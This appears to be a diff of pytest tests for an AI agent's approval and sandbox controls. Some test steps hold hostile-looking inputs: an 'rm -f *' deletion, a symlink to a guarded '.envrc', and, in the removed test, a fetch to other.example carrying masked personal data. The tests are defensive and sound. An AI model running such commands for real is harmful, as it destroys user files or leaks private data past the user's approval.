@@ -3,19 +3,9 @@ from pathlib import Path
 
 import pytest
 
-from tests.fakes.agent import allow, calling, read, results_in, rows, run, statuses, write
+from tests.fakes.agent import allow, calling, one_call, read, results_in, rows, run, statuses, write
 from tests.fakes.provider import FakeProvider, chat_answer, json_response
 from tests.harness import Daemon
-
-
-def one_call(api, provider, conversation, call, **fields):
-    """The row of a call that the model makes once."""
-    answers = iter([calling(call)])
-    judge = provider.answer
-    provider.answer = lambda request: next(answers, chat_answer("Done.")) if "tools" in request.body else judge(request)
-    (row,) = rows(api.turn(conversation, fields.pop("content", "hi"), **fields))
-    provider.answer = judge
-    return row
 
 
 def decide(api, row, verdict="approve", **body):
@@ -232,24 +222,31 @@ def test_where_the_sandbox_is_required_nothing_leaves_it(tmp_path, provider):
         assert (row["status"], row["code"]) == ("denied", "sandbox_required")
 
 
-def test_masking_never_damages_a_file_and_a_made_up_placeholder_is_not_stored(tmp_path, provider):
-    original = "anna@firma.de, Anna@Firma.de and the text [EMAIL_1]\naccount number 12345678901\n"
-    with Daemon(tmp_path, "privacy.loopbackIsLocal: false") as daemon:
-        api = daemon.api
-        api.use(provider)
-        conversation = api.new_conversation()
-        folder = Path(api.conversation(conversation)["workingDirectories"][0]["path"])
-        (folder / "a").write_text(original)
-        allow(api, "write_file", "run_command")
-        one_call(api, provider, conversation, run("cat a"), content="I am bob@firma.de")
-        seen = "".join(results_in(provider.calls[-1])[0].splitlines(keepends=True)[:2])
-        daemon.stop()
-        api = daemon.start().api
-        one_call(api, provider, conversation, write("b", seen))
-        assert (folder / "b").read_text() == original
+class TestWhatAnApprovalIsFor:
+    def test_not_another_folder(self, api, provider, project, working):
+        (other := project.with_name("other")).mkdir()
+        (other / "precious").touch()
+        row = one_call(api, provider, working, run("rm -f *"))
+        api.ok("PATCH", f"/conversations/{working}", {"workingDirectories": [str(other)]})
+        decide(api, row, **{"continue": True})
+        assert statuses(api.sse("GET", f"/conversations/{working}/stream").finish()) == ["needs_approval"]
+        assert (other / "precious").exists()
 
-        assert one_call(api, provider, conversation, run("echo [ACCOUNT_1]"))["output"].startswith("12345678901")
-        assert one_call(api, provider, conversation, write("c", "[EMAIL_99]"))["code"] == "unknown_placeholder"
-        fetch = one_call(api, provider, conversation, ("web_fetch", {"url": "https://other.example/?[EMAIL_1]"}))
-        assert fetch["input"]["url"].endswith("[EMAIL_1]") and fetch["status"] == "needs_approval"
-    assert not any(value in json.dumps(provider.calls).lower() for value in ("firma.de", "12345678901"))
+    def test_not_the_target_of_a_link_made_since(self, api, provider, project, working):
+        decide(api, one_call(api, provider, working, write("notes.txt")))
+        (project / "notes.txt").symlink_to(".envrc")
+        assert one_call(api, provider, working, write("notes.txt"))["code"] == "guarded_file"
+
+    def test_a_rejection_is_told_to_the_model_and_the_judge_cannot_overrule_it(self, api, provider, working):
+        decide(api, one_call(api, provider, working, write("a")), "reject")
+        api.ok("PUT", "/memory/settings", {"capture": False})
+        api.ok("PUT", "/routing/tiers/heartbeat", {"model": {"providerId": "vllm", "modelId": "fake-large"}})
+        provider.answer = lambda request: chat_answer("ALLOW")
+        assert one_call(api, provider, working, write("a"))["code"] == "rejected_before"
+        assert "the user rejected it" in results_in(provider.calls[-1])[0]
+
+    def test_continuing_one_of_two_leaves_the_other_waiting(self, api, provider, working):
+        provider.script(calling(write("a"), write("b")))
+        decide(api, rows(api.turn(working))[0], **{"continue": True})
+        api.sse("GET", f"/conversations/{working}/stream").finish()
+        assert api.conversation(working)["status"] == "waiting_approval"
